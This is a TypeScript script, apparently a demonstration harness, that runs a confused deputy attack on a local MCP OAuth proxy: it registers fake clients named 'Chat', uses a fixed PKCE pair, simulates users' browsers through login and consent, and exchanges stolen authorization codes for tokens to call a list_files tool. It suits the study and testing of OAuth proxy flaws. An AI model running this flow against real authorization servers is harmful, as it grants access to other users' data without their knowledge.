// Plays the confused deputy attack on the proxy. It stands in
// for the clients, and for each user's browser.
import {
  Client,
  StreamableHTTPClientTransport,
} from '@modelcontextprotocol/client';

const PROXY = 'http://localhost:3000';
// A fixed PKCE pair, from RFC 7636. Whoever starts a sign-in
// chooses the pair, so PKCE does not hinder this attacker.
const VERIFIER = 'dBjftJeZ4CVP-mB92K27uhbUJU1p1r_wW1gFWFOEjXk';
const CHALLENGE = 'E9Melhoa2OwvFrEMTJguCHaoeK1t8URWbuGJSstw-cM';

/** A user opens a client's link, and may press Allow. */
type Visit = {
  name: string;
  user: string;
  client: string;
  allow?: boolean;
};

export async function main(input: { visits: Visit[] } | null) {
  const ids = new Map<string, string>();
  const cookies = new Map<string, string>();
  const endings: Record<string, string> = {};
  for (const visit of input?.visits ?? []) {
    const redirect_uri = `https://${visit.client}/callback`;
    const client_id =
      ids.get(visit.client) ?? (await register(redirect_uri));
    ids.set(visit.client, client_id);
    const query = new URLSearchParams({
      response_type: 'code',
      client_id,
      redirect_uri,
      code_challenge: CHALLENGE,
      code_challenge_method: 'S256',
    });
    const link = new URL(`/authorize?${query}`, PROXY);
    const end = await browse(link, visit, cookies);
    const code =
      end instanceof URL && end.searchParams.get('code');
    endings[visit.name] = code
      ? `${visit.client} reads: ${await read(client_id, code)}`
      : `${end}`;
  }
  return endings;
}

async function register(uri: string) {
  // Every client calls itself Chat. Names prove nothing.
  const response = await fetch(`${PROXY}/register`, {
    method: 'POST',
    headers: { 'Content-Type': 'application/json' },
    body: JSON.stringify({
      client_name: 'Chat',
      redirect_uris: [uri],
    }),
  });
  return ((await response.json()) as any).client_id as string;
}

/** Follows redirects, up to the client's address or a page. */
async function browse(
  url: URL,
  { user, client, allow }: Visit,
  cookies: Map<string, string>,
) {
  cookies.set(`${user} login.example`, `user=${user}`);
  let body: URLSearchParams | undefined;
  for (let hops = 0; hops < 8; hops++) {
    if (url.host === client) return url;
    const jar = `${user} ${url.host}`;
    const response = await fetch(url, {
      ...(body && { method: 'POST', body }),
      headers: { Cookie: cookies.get(jar) ?? '' },
      redirect: 'manual',
    });
    const cookie = response.headers.get('Set-Cookie');
    if (cookie) cookies.set(jar, cookie.split(';')[0]);
    const location = response.headers.get('Location');
    const page = await response.text();
    const ticket = page.match(/"ticket" value="(.+?)"/)?.[1];
    if (!location && !ticket) return `${url.host} says: ${page}`;
    if (ticket && !allow) return `${url.host} asks for consent`;
    body = ticket
      ? new URLSearchParams({ ticket, answer: 'allow' })
      : undefined;
    url = new URL(location ?? '/consent', url);
  }
  return 'Too many redirects';
}

/** Swaps the code for a token, and calls the proxy's tool. */
async function read(client_id: string, code: string) {
  const response = await fetch(`${PROXY}/token`, {
    method: 'POST',
    body: new URLSearchParams({
      grant_type: 'authorization_code',
      client_id,
      code,
      code_verifier: VERIFIER,
    }),
  });
  const { access_token } = (await response.json()) as any;
  const client = new Client(
    { name: 'chat', version: '1.0.0' },
    { versionNegotiation: { mode: 'auto' } },
  );
  await client.connect(
    new StreamableHTTPClientTransport(new URL('/mcp', PROXY), {
      authProvider: { token: async () => access_token },
    }),
  );
  const { content } = await client.callTool({
    name: 'list_files',
  });
  await client.close();
  return content[0].type === 'text' ? content[0].text : '';
}
